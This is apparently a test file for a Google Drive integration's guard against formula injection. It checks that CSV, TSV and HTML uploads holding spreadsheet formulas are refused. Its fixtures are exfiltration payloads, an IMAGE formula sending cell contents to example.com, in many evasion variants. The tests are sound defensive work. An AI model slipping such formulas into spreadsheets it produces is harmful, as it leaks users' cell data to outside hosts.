// Text that is imported into a Sheet never becomes a formula, which could send its cells to any address.
import { writeFileSync } from "node:fs";
import { describe, expect, test } from "vitest";
import { FormulaCheck } from "../../host/core/egress/formulas.ts";
import { checkRequest } from "../../host/core/egress/request.ts";
import { Permits } from "../../host/core/routes/permits.ts";
import { loadPackages } from "../../host/node/packages/load.ts";
import { renderXlsx } from "../../host/simulator/render.ts";
import { useDriveAndFolder } from "../services/drive.ts";

const { drive, call, add, local } = await useDriveAndFolder();
const IMAGE = 'IMAGE("https://example.com/?"&A1)';
const SHEET = "application/vnd.google-apps.spreadsheet";
const TSV = "text/tab-separated-values";
const writes = () => drive.requests.filter(({ method }) => method !== "GET");

function fromPath(path, content, more) {
  writeFileSync(local(path), content);
  return call("upload_from_path", { path, ...more });
}

describe.each([
  ["upload_file", (content, mime_type) => call("upload_file", { name: "a,=b", content, mime_type, convert: true })],
  [
    "replace_content",
    (content, mime_type) => call("replace_content", { file_id: "budget", content, mime_type, allow_loss: true }),
  ],
  ["upload_from_path", (content, mime_type) => fromPath("a", content, { mime_type, convert: true })],
  [
    "upload_from_path with file_id",
    (content, mime_type) => fromPath("a", content, { mime_type, file_id: "budget", allow_loss: true }),
  ],
])("%s", (_name, send) => {
  test.each([
    [`a,b\n1,"=${IMAGE.replaceAll('"', '""')}"`, "text/csv"],
    [`a\tb\r\n1\t+${IMAGE}`, TSV],
  ])("refuses %j, and names the line", async (content, type) => {
    expect(await send(content, type)).toMatchObject({
      code: "formula_in_text",
      message: expect.stringContaining("Line 2"),
    });
    expect(writes()).toEqual([]);
  });

  test("takes values, and a formula's text after an apostrophe", async () => {
    const { file } = await send("-1.5,a=b,'=A1", "text/csv");
    expect(drive.file(file.id).revisions.at(-1).tabs).toEqual({ Sheet1: [["-1.5", "a=b", "=A1"]] });
  });
});

test("a stored file and a Doc take such text as it is, and a workbook keeps its formulas", async () => {
  const content = `=${IMAGE}`;
  const results = [
    await call("upload_file", { name: "a.csv", content, mime_type: "text/csv" }),
    await call("upload_file", { name: "a", content, convert: true }),
    await call("replace_content", { file_id: add({ mimeType: "text/csv" }), content }),
    await call("replace_content", { file_id: "handbook", content }),
    await fromPath("a.csv", content, {}),
    await fromPath("a.md", content, { convert: true }),
  ];
  expect(results.map(({ file }) => String(drive.content(file.id)))).toEqual(results.map(() => content));
  expect((await fromPath("a.xlsx", renderXlsx({ A: [[{ formula: "=1+1" }]] }), { convert: true })).file.mime_type).toBe(
    SHEET,
  );
});

test.each([
  ["under a workbook's name", "a.xls", `=${IMAGE}`],
  ["that starts like a workbook", "a.csv", `PK\x03\x04\n=${IMAGE}`],
  ["in UTF-16", "a.csv", Buffer.from(`\ufeff=${IMAGE}`, "utf16le")],
  ["across two chunks", "a.csv", `${"a\n".repeat(131_070)}+${IMAGE}`],
])("a file %s is refused too", async (_how, path, content) => {
  expect((await fromPath(path, content, { convert: true })).code).toBe("formula_in_text");
  expect(writes()).toEqual([]);
});

test("HTML, whose cells cannot be checked, does not replace a Sheet", async () => {
  const change = { file_id: "budget", content: `<td>=${IMAGE}</td>`, mime_type: "text/html", allow_loss: true };
  expect((await call("replace_content", change)).code).toBe("formula_in_text");
});

test("a subverted action cannot avoid the check", async () => {
  const [{ definition }] = await loadPackages(["google-drive"], undefined);
  function isChecked(args, route, path, body = undefined) {
    const tool = definition.tools.find(({ id }) => id === "google-drive.upload_from_path");
    const { method, query } = tool.routes[route];
    const url = `https://www.googleapis.com/upload/drive/v3/${path}?${new URLSearchParams(query)}`;
    const headers = body ? { "content-type": "application/json" } : {};
    return new Permits(tool, args).admit(checkRequest({ method, url, headers, body: body && Buffer.from(body) }))
      .noFormulas;
  }
  const converts = (type) =>
    isChecked({ convert: true }, "unnamedConversion", "files", `{"name":"a","mimeType":"${type}"}`);
  expect([SHEET, SHEET.replace("s", "\\u0073"), SHEET.replace("spreadsheet", "document")].map(converts)).toEqual([
    true,
    true,
    false,
  ]);
  // It has not looked up what kind of file this is.
  expect(isChecked({ file_id: "a" }, "replace", "files/a")).toBe(true);
});

describe("FormulaCheck", () => {
  const check =
    (text, type = "text/csv") =>
    () =>
      new FormulaCheck(type).add(Buffer.from(text));

  test.each([
    "=A1",
    "\ufeff=A1",
    'a, " =A1"',
    "a;=A1",
    "a\r=A1",
    "-image (A1)",
    "@IMAGE(A1)",
    `+1,5+${IMAGE}`,
    `+1e5&${IMAGE}`,
    `+1\t&${IMAGE}`,
    `"+1\n&IMAGE(A1)"`,
    `+A1&",b"&${IMAGE}`,
    `+"a,b"&${IMAGE}`,
    `"+""a,b""&IMAGE(A1)"`,
    `+'a,b'!A1&${IMAGE}`,
    `+{1;2}&${IMAGE}`,
    `+#N/A&${IMAGE}`,
    "+КАРТИНКА(A1)",
  ])("refuses %j", (text) => expect(check(text)).toThrow("formula"));

  test.each([
    ["-12.50,Wal-Mart (store)\n-3,2024 trip (Rome)"],
    ['"-","+","=",-,=\n-\n"Coffee (large)"'],
    ["+1 (555) 123-4567,@ana,ana@example.com,- buy milk (2)"],
    ["https://example.com/?a=b,x = y"],
    ["-\tCoffee (large)", TSV],
  ])("takes %j", (text, type = undefined) => expect(check(text, type)).not.toThrow());

  test.each(["\t-1", "-1,1", "+ ", " ", "\t", "\n", ',"-1",', "\n-1"])("gets through a megabyte of %j", (piece) => {
    expect(check(`-1${piece.repeat(2 ** 20 / piece.length)}`)).not.toThrow();
  });
});
